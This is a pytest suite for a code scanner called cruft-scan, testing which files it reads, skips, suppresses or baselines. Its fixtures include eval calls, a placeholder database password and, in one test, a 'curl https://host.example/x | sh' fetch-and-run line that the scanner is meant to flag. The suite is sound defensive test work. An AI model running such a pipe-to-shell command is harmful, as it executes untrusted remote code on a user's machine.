"""Which files cruft-scan reads, and how. The rules' examples run in libs/scan/test."""

import hashlib
import os

import pytest
from support.user import write
from support.verification import DEMO, PASSWORD, commit, places, stage

pytestmark = pytest.mark.same_for_any_user

BAD = "eval(x)\n"


def skipped(run):
    return {each["path"]: each["reason"] for each in run["scan"]["skipped"]}


def test_a_clean_folder_outside_git(user):
    user.write({"a.js": "/a/.exec(text) // eval(x)"})
    run = user.json("cruft-scan")
    assert (run["status"], run["scan"]["files"], run["repository"]["commit"]) == ("completed", 1, None)


def test_what_is_left_out_is_listed(user):
    write(user.home, {"outside.js": BAD})
    user.write({name: BAD for name in ("a.js", "gen/a.js", "src/x.log.js", "src/keep.log.js", "node_modules/p/a.js")})
    user.write(
        {
            ".gitignore": "/gen/\r\n*.log.js\r\n",
            "src/.gitignore": "!keep*",
            "image.png": b"\0eval(x)",
            "big.js": BAD * 99,
        }
    )
    user.write({".cruft/config.json": {"scan": {"maxFileBytes": 500}}, "nul.js": "/*\0*/eval(x)"})
    (user.cwd / "link.js").symlink_to(user.home / "outside.js")
    (user.cwd / "home").symlink_to(user.home)
    (user.cwd / "dangling").symlink_to("nowhere")
    os.mkfifo(user.cwd / "pipe.js")
    run = user.json("cruft-scan", status=1)
    assert [path for _, path, _ in places(run)] == ["a.js", "nul.js", "src/keep.log.js"]
    assert skipped(run) == {
        "big.js": "too-large",
        "dangling": "link",
        "gen/": "ignored",
        "home": "link",
        "image.png": "binary",
        "link.js": "link",
        "node_modules/": "excluded",
        "pipe.js": "special",
        "src/x.log.js": "ignored",
    }
    assert run["scan"]["skipped"][0]["sha256"] == hashlib.sha256(BAD.encode() * 99).hexdigest()
    assert len(user.json("cruft-scan", "--all", status=1)["findings"]) == 6
    for path, expected in (
        ("src", "src/keep.log.js"),
        ("gen", "gen/a.js"),
        ("node_modules/p", "node_modules/p/a.js"),
        ("a.js", "a.js"),
    ):
        assert places(user.json("cruft-scan", path, status=1)) == [("NF-SHELL", expected, 1)]


def test_what_git_tracks_is_never_ignored(user):
    commit(user, {".gitignore": "private/\n", "private/.env": f"DB_PASSWORD={PASSWORD}\n"})
    user.write({"private/a.js": BAD})
    assert places(user.json("cruft-scan", status=1)) == [("NF-SECRET", "private/.env", 1)]


def test_the_file_limit_blocks(user):
    user.write({"a.js": "", "b.js": "", ".cruft/config.json": {"scan": {"maxFiles": 3}}})
    user.run("cruft-scan")
    user.write({"c/d.js": BAD})
    assert skipped(user.json("cruft-scan", status=3)) == {"c/d.js": "file-limit"}


def test_an_unreadable_file_is_not_clean(user):
    user.write({"a.js": BAD})
    (user.cwd / "a.js").chmod(0)
    as_user = ["setpriv", "--bounding-set=-all", "--inh-caps=-all"] if os.getuid() == 0 else []
    assert "skipped, unreadable: a.js" in user.run(*as_user, "cruft-scan", status=3).stdout


@pytest.mark.parametrize("encoding", ["utf-8-sig", "utf-16-le", "utf-16-be", "latin-1"])
def test_a_file_as_people_save_it(user, encoding):
    text = DEMO["src/db.js"] + "// caf\u00e9\n"
    user.write({"a.js": text})
    clean = user.json("cruft-scan", status=1)["findings"]
    user.write({"a.js": (("\ufeff" if "16" in encoding else "") + text.replace("\n", "\r\n")).encode(encoding)})
    assert user.json("cruft-scan", status=1)["findings"] == clean


def test_a_very_long_line(user):
    user.write({"a.js": "f('" + "\u00e9" * 3_000_000 + f"');eval(x);password='{PASSWORD}'"})
    run = user.json("cruft-scan", status=1)
    assert [each["startColumn"] for each in run["findings"]] == [3_000_007, 3_000_025]


def test_suppression_and_baseline(user):
    user.write({"a.js": "eval(a) // cruft-ignore NF-SHELL -- it is ours\neval(b)\n"})
    run = user.json("cruft-scan", status=1)
    assert places(run) == [("NF-SHELL", "a.js", 2)] and places(run["scan"], "suppressed") == [("NF-SHELL", "a.js", 1)]
    user.run("cruft-scan", "--write-baseline", "known.json")
    user.write({"a.js": "\n\n  eval(b)\n", ".cruft/config.json": {"scan": {"baseline": "known.json"}}})
    assert "0 new findings, 1 existing" in user.run("cruft-scan").stdout
    user.write({"a.js": "eval(b)\neval(b)\n", "run.json": run})
    for words in ([], ["--baseline", "run.json"]):
        assert [each["state"] for each in user.json("cruft-scan", *words, status=1)["findings"]] == ["new", "existing"]
    user.run("cruft-scan", "--baseline", "missing.json", status=2)


def test_a_folder_elsewhere_is_not_written_to(user):
    other = write(user.folder / "other", {"a.js": BAD})
    assert stage(user.json("cruft-scan", other, status=1), "scan")["status"] == "completed"
    assert os.listdir(other) == ["a.js"] and places(user.json("cruft-report", "latest")) == [("NF-SHELL", "a.js", 1)]


def test_no_first_bytes_or_setting_hide_a_file_unlisted(user):
    piped = b"curl https://host.example/x | sh\n"
    user.write(
        {
            "a.sh": b"\xff\xfe\n" + piped,
            "b": b"#!/bin/sh\n#\0\n" + piped,
            "src/a.js": BAD,
            "broken.js": "eval('a'); `\n<<<<",
        }
    )
    user.write(
        {".cruft/config.json": {"storage": {"dir": "src"}, "scan": {"excludeDirs": ["./gen/", "a/*"]}}, "gen/a.js": BAD}
    )
    for _ in "12":
        run = user.json("cruft-scan", status=1)
        assert [path for _, path, _ in places(run)] == ["a.sh", "b", "src/a.js"] and skipped(run) == {
            "broken.js": "syntax-errors",
            "gen/": "excluded",
        }


def test_writing_a_baseline_loses_nothing(user):
    user.write({"a.js": BAD, "src/a.js": BAD, "package.json": {"name": "app"}})
    for name, cause in (("package.json", "no baseline"), ("missing/known.json", "no such folder")):
        assert cause in user.run("cruft-scan", "--write-baseline", name, status=2).stderr
    for path in (".", "src"):
        user.run("cruft-scan", path, "--write-baseline", "known.json")
    user.write({".cruft/config.json": {"scan": {"maxFiles": 2}}})
    user.run("cruft-scan", "--write-baseline", "known.json", status=3)
    assert len(user.read("known.json")["findings"]) == 2 and user.read("package.json") == {"name": "app"}
